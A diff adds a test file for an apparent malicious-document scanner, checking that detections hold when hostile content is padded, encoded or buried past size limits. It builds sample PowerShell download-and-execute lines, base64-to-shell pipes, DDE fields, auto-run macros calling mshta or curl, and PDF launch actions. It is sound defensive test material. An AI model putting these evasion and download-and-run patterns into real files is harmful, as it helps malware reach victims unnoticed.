@@ -1,0 +1,165 @@
+// Each case puts something harmless but telling behind more filler than a reader might look through.
+import { deflateSync, gzipSync } from "node:zlib";
+import { describe, expect, it } from "vitest";
+import { analyse, innerFiles, payload } from "../support/analyse.ts";
+import { buildZip } from "../support/zip.ts";
+import { buildIso } from "./archives/builders.ts";
+import { noise, sha256 } from "./content/build.ts";
+import {
+  compound,
+  doc,
+  hex,
+  join,
+  moduleText,
+  names,
+  ole1,
+  relationships,
+  rtf,
+  sized,
+  wide,
+} from "./office/samples.ts";
+import { deflated, pdf, stream, withAttachment } from "./pdf/build.ts";
+import { pe } from "./programs/build.ts";
+
+const times = (count, make) => Array.from({ length: count }, (_, index) => make(index));
+const blanks = (count) => " ".repeat(count);
+const FILLER = "filler\n".repeat(2000);
+const RUN = "iex (iwr https://cdn.other.example/hello.txt)";
+const EVALUATES = "Script.DownloadAndEvaluate";
+const codes = (text, separator) => [...Buffer.from(text)].join(separator);
+const decoys = times(100, (n) => `"${noise(3000, n).toString("base64")}";;`).join(`\n${"x ".repeat(99)}\n`);
+const amongDecoys = (bytes) => `${decoys}\n${"x ".repeat(99)}\natob("${Buffer.from(bytes).toString("base64")}")`;
+const macro = (code) => moduleText("A", `Sub AutoOpen()\n${code}\nEnd Sub`);
+const field = (instruction) => doc({}, `\x13${instruction}\x15`);
+const launch = (target) => `<< /S /Launch /F ${target} >>`;
+const pdfScript = (code) => pdf("", ["<< /S /JavaScript /JS 6 0 R >>", deflated(code)]);
+const moniker = (url) => join(hex("e0c9ea79f9bace118c8200aa004ba90b"), sized(wide(`${url}\0`)));
+const emptyBlocks = join("\x78\x01", "\0\0\0\xff\xff".repeat(300));
+
+describe("a finding past a cap", () => {
+  it.each([
+    ["a batch file after blank lines", `${"\n".repeat(9000)}@echo off\npowershell ${RUN}`, EVALUATES],
+    ["a script after other lines", `${FILLER}${RUN}`, EVALUATES],
+    ["a script after binary junk", `${"\x01".repeat(100)}\n${FILLER}${RUN}`, EVALUATES],
+    ["a command that the head cuts in two", `${"rem x\n".repeat(1364)}\n\n\npowershell ${RUN}`, EVALUATES],
+    ["a script known by its name", buildZip({ "a.bat": `cls\npowershell ${RUN}` }), EVALUATES],
+    ["blanks inside a command", `iex${blanks(900)}(iwr https://a.example/)`, EVALUATES],
+    ["blanks between joined strings", `iex ("iw"${blanks(9)}+${blanks(99)}"r https://a.example/")`, EVALUATES],
+    ["a long list of codes", `WScript.Echo "";String.fromCharCode(${codes(`${FILLER}${RUN}`, ",")})`, EVALUATES],
+    ["a long shell command", `echo ZWNobw== | base64 -d | sh\n${FILLER}`, "Script.DecodeIntoShell"],
+    ["a script among encoded values", amongDecoys(RUN), EVALUATES],
+    [
+      "a script after other markup",
+      `${"<b>x</b>".repeat(2000)}<script>new ActiveXObject("a");${RUN}</script>`,
+      EVALUATES,
+    ],
+    ["a long field", field(`DDEAUTO ${"x ".repeat(9000)} cmd /c echo`), "Office.DdeCommand"],
+    ["a switch far from cmd", field(`DDEAUTO cmd ${"x ".repeat(99)} /c echo`), "Office.DdeCommand"],
+    ["a long QUOTE", field(`DDEAUTO \x13QUOTE ${codes(`${blanks(2100)}cmd /c echo`, " ")}\x15`), "Office.DdeCommand"],
+    [
+      "a long moniker",
+      compound({ "\x01Ole": moniker(`https://a.example/${"a".repeat(5000)}.html!`) }),
+      "Office.HandlerLink",
+    ],
+    [
+      "XML after blanks",
+      blanks(9000) + relationships("attachedTemplate", "https://a.example/"),
+      "Office.RemoteTemplate",
+    ],
+    [
+      "an embedded script after filler",
+      rtf(ole1("A", `${FILLER}CreateObject("WScript.Shell")`).toString("hex")),
+      "Office.EmbeddedProgram",
+    ],
+    [
+      "a word added letter by letter to a long string",
+      macro(`s = ""\n${`s = s & "${blanks(20)}"\n`.repeat(3000)}${"mshta".replace(/./g, 's = s & "$&"\n')}Shell s`),
+      "Macro.AutoHiddenCommand",
+    ],
+    ["blanks in a macro's command", macro(`Shell "curl${blanks(300)}https://a.example/"`), "Macro.AutoDownloadExecute"],
+    [
+      "a PDF after junk and comments",
+      join("x\n%PDF-1.7\n", "%\n".repeat(2000), pdf("", [launch("(a.exe)")]), FILLER),
+      "Pdf.StartsProgram",
+    ],
+    [
+      "a listed object inside another, after blanks",
+      join("%PDF-1.7\n1 0 obj\n(", blanks(200), `2 0 obj ${launch("(a.exe)")} endobj)\nendobj\nxref\n18 0 n\n%%EOF`),
+      "Pdf.StartsProgram",
+    ],
+  ])("%s", async (_, bytes, name) => {
+    expect(names(await analyse(bytes))).toContain(name);
+  });
+
+  it("a PDF's second and padded call to open an attachment", async () => {
+    const call = (name) => `exportDataObject({cName: "${name}",${blanks(400)}nLaunch: 2});`;
+    expect((await analyse(pdfScript(call("a.txt") + call("a.exe")))).verdict).toBe("malicious");
+  });
+});
+
+describe("a file past a cap", () => {
+  const lowerCase = Buffer.concat([Buffer.from("z".repeat(400), "base64"), payload]);
+  const broken = "\x1f\x8b\x08\0\0\0\0\0\0\x03\xff\xff";
+  const zipped = buildZip({ a: payload });
+  const signed = join(
+    hex("308006092a864886f70d010702"),
+    Buffer.alloc(300),
+    hex("06092a864886f70d010701a0800404"),
+    "text\0",
+  );
+
+  it.each([
+    ["base64 that opens in lower case", `x = "${lowerCase.toString("base64")}";`, lowerCase],
+    ["a widely spaced list of bytes", `x = [${codes(payload, `${blanks(5)},${blanks(90)}`)}]`, payload],
+    [
+      "a data URI with many parameters",
+      `x = "data:text/plain${";a=b".repeat(5)},${encodeURIComponent(payload)}"`,
+      payload,
+    ],
+    ["zlib with filler behind it", `x = "${join(deflateSync(payload), noise(9000)).toString("base64")}"`, payload],
+    ["a value encoded twice among others", amongDecoys(`x = "${payload.toString("base64")}"`), payload],
+    ["gzip after broken ones", join("GIF89a", broken.repeat(20), gzipSync(payload)), payload],
+    ["a tenth tree of a disc image", buildIso(...times(9, () => ({ a: "a" })), { b: payload }), payload],
+    ["yEnc after other lines", `${FILLER}=ybegin size=1 name=a\nk\n=yend size=1\n`, "A"],
+    ["signed content after a long list of digests", signed, "text"],
+    [
+      "blanks before endstream",
+      withAttachment(stream("a endstream b").replace(/endstream$/, `${blanks(30)}$&`)),
+      "a endstream b",
+    ],
+    [
+      "a picture that opens with empty blocks",
+      pdf("", [stream(join(emptyBlocks, deflateSync(zipped).subarray(2)), "/Subtype /Image /Filter /FlateDecode")]),
+      payload,
+    ],
+    ["a program's fortieth text", pe({ resources: [...times(39, (n) => [10, noise(40, n)]), [10, payload]] }), payload],
+    ["a long text behind a program", pe({ overlay: FILLER.repeat(310) }), FILLER.repeat(310)],
+  ])("%s", async (_, bytes, inner) => {
+    expect(innerFiles(await analyse(bytes)).map((file) => file.sha256)).toContain(sha256(inner));
+  });
+});
+
+describe("a cap that stays is reported", () => {
+  it.each([
+    ["broken gzip streams", join("GIF89a", "\x1f\x8b\x08\0\0\0\0\0\0\x03\xff\xff".repeat(260)), "broken gzip"],
+    ["trees of a disc image", buildIso(...times(65, () => ({ a: "a" }))), "more than 64 trees"],
+  ])("%s", async (_, bytes, words) => {
+    const { verdict, unscanned } = await analyse(bytes);
+    expect(verdict).toBe("incomplete");
+    expect(unscanned).toContainEqual(
+      expect.objectContaining({ cause: "limit", reason: expect.stringContaining(words) }),
+    );
+  });
+
+  it.each([
+    ["a run of field marks in binary data", doc({}, "\x13".repeat(500))],
+    [
+      "a macro that builds a long page",
+      macro(`s = ""\n${'s = s & "<td>A cell of a table</td>"\n'.repeat(2000)}Print s`),
+    ],
+    ["references in a circle", pdf("", [launch("6 0 R"), "7 0 R", "6 0 R"])],
+    ["a long manual that quotes a command", `# Manual\n${FILLER}\`\`\`\n${RUN}\n\`\`\`\n`],
+  ])("but not for %s", async (_, bytes) => {
+    expect((await analyse(bytes)).verdict).toBe("undetected");
+  });
+});
